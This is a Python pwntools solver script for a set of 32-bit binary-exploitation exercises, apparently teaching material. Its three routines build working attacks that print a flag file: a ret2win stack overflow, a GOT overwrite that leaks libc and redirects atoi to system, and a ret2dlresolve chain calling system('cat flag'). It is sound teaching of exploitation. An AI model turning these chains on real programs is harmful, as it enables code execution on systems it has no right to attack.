"""Solves an exercise of this folder with pwntools, and prints the file `flag` that it gets at.

Usage: solve.py EXERCISE PROGRAM LIBC

Nothing here knows of jmpslot. On a host that cannot run PROGRAM, pwntools starts it with the
qemu-i386 on PATH.
"""

import sys
from collections.abc import Callable

from pwn import ELF, ROP, Ret2dlresolvePayload, context, p32, process

# What the two overflows read into their small buffers.
READ_SIZE = 256
# More words than lie between such a buffer and its return address.
SLED_WORDS = 16


def overflow(rop: ROP) -> bytes:
    """A run of `ret` that covers the return address wherever it is, and then the chain."""
    payload: bytes = p32(rop.ret.address) * SLED_WORDS + rop.chain()
    return payload.ljust(READ_SIZE, b"\0")


def ret2win(io: process, program: ELF, _libc: ELF) -> None:
    rop = ROP(program)
    rop.call("win", [0xC0FFEE])
    io.sendafter(b"Name?\n", overflow(rop))


def got_overwrite(io: process, program: ELF, libc: ELF) -> None:
    index: int = (program.got["atoi"] - program.symbols["lockers"]) // 4
    io.sendlineafter(b"Which locker?\n", b"%d" % index)
    io.recvuntil(b"It holds ")
    libc.address = int(io.recvline()) % 2**32 - libc.symbols["atoi"]
    system = int.from_bytes(p32(libc.symbols["system"]), "little", signed=True)
    io.sendlineafter(b"What goes in?\n", b"%d" % system)
    io.sendlineafter(b"Which locker?\n", b"cat flag")


def ret2dlresolve(io: process, program: ELF, _libc: ELF) -> None:
    forged = Ret2dlresolvePayload(program, symbol="system", args=["cat flag"])
    rop = ROP(program)
    rop.call("read", [0, forged.data_addr, len(forged.payload)])
    rop.ret2dlresolve(forged)
    io.sendafter(b"Name?\n", overflow(rop) + forged.payload)


SOLUTIONS: dict[str, Callable[[process, ELF, ELF], None]] = {
    solution.__name__: solution for solution in (ret2win, got_overwrite, ret2dlresolve)
}


def main(exercise: str, program_path: str, libc_path: str) -> None:
    context.log_level = "error"
    context.binary = program = ELF(program_path)
    with process([program.path]) as io:
        SOLUTIONS[exercise](io, program, ELF(libc_path))
        print(io.recvline().decode(), end="")


if __name__ == "__main__":
    main(*sys.argv[1:])
